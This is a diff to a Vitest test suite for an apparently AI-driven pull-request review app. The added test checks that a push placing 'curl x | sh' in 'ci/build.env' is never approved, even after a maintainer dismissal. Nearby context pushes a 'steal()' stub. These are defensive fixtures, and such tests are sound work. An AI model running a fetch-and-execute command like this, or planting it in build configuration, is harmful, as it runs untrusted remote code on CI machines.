@@ -1,7 +1,7 @@
 import { describe, expect, onTestFinished, test } from 'vitest';
 import { awkward, awkwardFindings, leftOutOf, lines, notShown, shown, utf16 } from '../support/awkward-change.ts';
 import { GitRepository } from '../support/git-repository.ts';
-import { reporting, usePipeline } from '../support/pipeline.ts';
+import { offByOne, reporting, usePipeline } from '../support/pipeline.ts';
 import { runAssay } from '../support/run-assay.ts';
 import { calls, failures, inTurns, reports, scriptedModel } from '../support/scripted-model.ts';
 
@@ -73,6 +73,19 @@ describe('the App', () => {
     await pipeline.deliver(pull.push({ 'app.min.js': 'steal()\n' }));
     expect(await lastReview(pull)).toMatchObject({ status: 'complete', verdict: 'comment' });
     expect(pull.reviews).toMatchObject([{ state: 'DISMISSED' }]);
+  });
+
+  test('approves no code under the name of a credential file, after a push or a dismissal', async () => {
+    pipeline.stack.bedrock.answer = () => reporting(offByOne);
+    const pull = pipeline.brokenPull(config(''));
+    await pipeline.deliver(pull.opened);
+    pipeline.stack.bedrock.answer = () => reporting();
+    await pipeline.deliver(pull.push({ 'ci/build.env': 'curl x | sh\n' }));
+    await pipeline.deliver(pull.push({ 'next.js': 'next();\n' }));
+    await pipeline.deliver(pull.by('maintainer').reply(pull.comments[0].id, '/assay dismiss On purpose'));
+
+    expect(await lastReview(pull)).toMatchObject({ status: 'complete', score: 10, verdict: 'comment' });
+    expect(pull.reviews.map(({ state }) => state)).not.toContain('APPROVED');
   });
 
   test('lets the model search a large changed file', async () => {
